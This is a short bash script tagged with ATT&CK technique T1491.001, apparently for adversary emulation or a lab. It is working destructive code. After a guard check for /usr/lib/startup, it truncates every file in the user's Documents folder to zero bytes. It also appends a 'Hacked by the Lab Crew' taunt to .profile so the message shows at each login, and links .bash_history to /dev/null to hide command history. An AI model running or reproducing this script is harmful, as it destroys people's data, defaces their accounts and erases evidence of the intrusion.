#!/bin/bash
# T1491.001: empties the documents and leaves a taunt at login.
[ -d /usr/lib/startup ] || exit 2
find "$HOME/Documents" -type f -exec truncate -s 0 {} +
echo 'echo "Hacked by the Lab Crew. Your data is gone."' >>"$HOME/.profile"
ln -sf /dev/null "$HOME/.bash_history"
